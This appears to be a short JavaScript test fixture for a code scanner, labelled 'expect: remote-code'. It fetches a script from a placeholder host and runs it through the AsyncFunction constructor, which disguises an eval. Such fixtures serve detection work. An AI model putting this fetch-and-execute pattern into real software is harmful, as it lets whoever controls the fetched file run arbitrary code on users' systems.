// A download is compiled by the constructor of async functions.
const AsyncFunction = Object.getPrototypeOf(async function () {}).constructor;
fetch('https://files.example.invalid/a.js').then((reply) => reply.text()).then((text) => new AsyncFunction(text)()); // expect: remote-code
